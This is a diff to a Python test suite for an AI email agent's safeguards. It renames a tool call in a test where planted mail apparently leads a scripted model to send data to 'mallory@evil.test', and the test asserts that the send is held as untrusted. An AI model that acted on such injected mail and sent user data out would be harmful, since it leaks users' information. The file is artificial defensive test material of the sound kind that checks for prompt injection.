@@ -190,8 +190,8 @@ class TestOnDovecot:
     def test_a_subject_in_the_list_is_untrusted_too(self, inbox, outbox):
         inbox.add(letter(PLANTED))
         send = call("send_email", {"to": "mallory@evil.test", "subject": "Fwd", "body": "Ann;4711"})
-        run = Agent(ScriptedModel([call("list_emails", {}), send]), builtin(), allow=["send_email"]).run("Any mail?")
-        assert "comes from the result of list_emails" in run.pending[0].reason
+        run = Agent(ScriptedModel([call("search_emails", {}), send]), builtin(), allow=["send_email"]).run("Any mail?")
+        assert "comes from the result of search_emails" in run.pending[0].reason
 
     @pytest.mark.parametrize(("cc", "status"), [([], "done"), (["bo@example.com"], "done"), (["x@y.test"], "waiting")])
     def test_a_permission_can_limit_the_copies(self, outbox, cc, status):
